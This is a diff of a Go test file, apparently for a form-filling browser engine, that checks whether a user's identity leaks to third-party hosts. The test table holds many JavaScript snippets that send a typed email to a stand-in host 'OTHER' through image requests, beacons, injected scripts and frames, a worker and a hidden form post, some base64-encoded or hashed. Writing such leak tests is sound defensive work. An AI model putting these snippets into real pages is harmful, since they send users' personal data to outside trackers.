@@ -2,8 +2,10 @@ package engine_test
 
 import (
 	"crypto/sha256"
+	"encoding/base64"
 	"fmt"
 	"net/http"
+	"net/url"
 	"strings"
 	"testing"
 
@@ -21,17 +23,20 @@ func watched(t *testing.T) http.HandlerFunc {
 }
 
 func TestTrackersDoNotGetTheIdentity(t *testing.T) {
+	hash := sha256.Sum256([]byte(identity))
 	for name, script := range map[string]string{
-		"a picture":                `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(field.value)`,
-		"a picture, in base64":     `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(btoa('{"e":"' + field.value + '"}'))`,
-		"a picture, hashed":        fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=%x'`, sha256.Sum256([]byte(identity))),
-		"a picture, by redirect":   `field.oninput = () => new Image().src = '/hop?e=' + encodeURIComponent(field.value)`,
-		"a beacon":                 `field.oninput = () => navigator.sendBeacon('OTHER/t', field.value)`,
-		"a beacon with a blob":     `field.oninput = () => navigator.sendBeacon('OTHER/t', new Blob([field.value]))`,
-		"a script":                 `field.oninput = () => document.head.append(Object.assign(document.createElement('script'), {src: 'OTHER/t?' + field.value}))`,
-		"a worker":                 `const w = new Worker(URL.createObjectURL(new Blob(["onmessage = e => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: e.data})"]))); field.oninput = () => w.postMessage(field.value)`,
-		"a form in a hidden frame": `document.write('<iframe name="t" hidden></iframe><form id="f" method="post" target="t" action="OTHER/t" hidden><input name="e"></form>'); go.addEventListener('click', () => { f.e.value = field.value; f.submit() })`,
-		"a request at the submit":  `go.addEventListener('click', () => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: field.value}))`,
+		"a picture":                   `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(field.value)`,
+		"a picture, in base64":        `field.oninput = () => new Image().src = 'OTHER/t?e=' + encodeURIComponent(btoa('{"e":"' + field.value + '"}'))`,
+		"a picture, hashed":           fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=%x'`, hash),
+		"a picture, hashed in base64": fmt.Sprintf(`field.oninput = () => new Image().src = 'OTHER/t?e=v1.%s'`, base64.RawURLEncoding.EncodeToString(hash[:])),
+		"a frame":                     `field.oninput = () => document.body.append(Object.assign(document.createElement('iframe'), {hidden: true, src: 'OTHER/t?' + field.value}))`,
+		"a picture, by redirect":      `field.oninput = () => new Image().src = '/hop?e=' + encodeURIComponent(field.value)`,
+		"a beacon":                    `field.oninput = () => navigator.sendBeacon('OTHER/t', field.value)`,
+		"a beacon with a blob":        `field.oninput = () => navigator.sendBeacon('OTHER/t', new Blob([field.value]))`,
+		"a script":                    `field.oninput = () => document.head.append(Object.assign(document.createElement('script'), {src: 'OTHER/t?' + field.value}))`,
+		"a worker":                    `const w = new Worker(URL.createObjectURL(new Blob(["onmessage = e => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: e.data})"]))); field.oninput = () => w.postMessage(field.value)`,
+		"a form in a hidden frame":    `document.write('<iframe name="t" hidden></iframe><form id="f" method="post" target="t" action="OTHER/t" hidden><input name="e"></form>'); go.addEventListener('click', () => { f.e.value = field.value; f.submit() })`,
+		"a request at the submit":     `go.addEventListener('click', () => fetch('OTHER/t', {method: 'POST', mode: 'no-cors', body: field.value}))`,
 	} {
 		t.Run(name, func(t *testing.T) {
 			hop := http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
@@ -39,7 +44,7 @@ func TestTrackersDoNotGetTheIdentity(t *testing.T) {
 			})
 			s := newStage(t, with(title+loose+`<script>`+script+`; go.onclick = () => setTimeout(() => `+post+`.then(() => go.outerHTML = '`+sent+`'), 200)</script>`,
 				pages{"/t": watched(t), "POST /t": watched(t), "/hop": hop}))
-			if result := s.run(engine.Job{}, report.Success, mail); len(result.Warnings) != 1 || len(s.file().Hosts) > 0 {
+			if result := s.run(from("/enter"), report.Success, mail); len(result.Warnings) != 1 || len(s.file().Hosts) > 0 {
 				t.Errorf("%+v, with the hosts %q", result, s.file().Hosts)
 			}
 		})
@@ -75,6 +80,39 @@ func TestOnlyAFirstSuccessLearnsAnIdentityService(t *testing.T) {
 			t.Errorf("%+v", result)
 		}
 	})
+}
+
+func TestABlockedCommitIsNoSuccess(t *testing.T) {
+	page := func(host string) pages {
+		return with(title+loose+`<script>go.onclick = () => fetch('`+host+`/mail', {method: 'POST', mode: 'no-cors', body: new URLSearchParams({email: field.value})})
+			.catch(() => fetch('/ping', {method: 'POST'})).then(() => go.outerHTML = '`+sent+`')</script>`, pages{"POST /ping": ""})
+	}
+	s := newStage(t, page(""))
+	s.run(engine.Job{}, report.Success, mail)
+	s.show(page("OTHER"))
+	s.run(engine.Job{}, report.Failed, "/ping")
+}
+
+func TestAHostIsNotRememberedUnlessItServedTheCommit(t *testing.T) {
+	s := newStage(t, with(title+loose+`<script>go.onclick = () => fetch('OTHER/v1/t', {method: 'POST', mode: 'no-cors', body: field.value})
+		.then(() => `+post+`).then(() => go.outerHTML = '`+sent+`')</script>`, pages{"POST /v1/t": ""}))
+	if s.run(engine.Job{}, report.Success, "localhost/v1/t "+strings.ReplaceAll(identity, "+", " "), mail); len(s.file().Hosts) > 0 {
+		t.Errorf("%q", s.file().Hosts)
+	}
+}
+
+func TestAReferrerWithTheIdentityIsCutAndTheScriptLoads(t *testing.T) {
+	library := http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
+		if strings.Contains(r.Referer(), "brien") {
+			t.Errorf("another host got %s", r.Referer())
+		}
+		status(200, "document.write('"+sent+"')", "Content-Type", "text/javascript")(w, r)
+	})
+	s := newStage(t, with(resetPage, pages{
+		"POST /mail": redirect(303, "/done?email="+url.QueryEscape(identity)),
+		"/done":      `<meta name="referrer" content="unsafe-url"><body><script src="OTHER/library.js"></script>`, "/library.js": library,
+	}))
+	s.run(engine.Job{}, report.Success, mail)
 }
 
 func signIn(field, more string) pages {
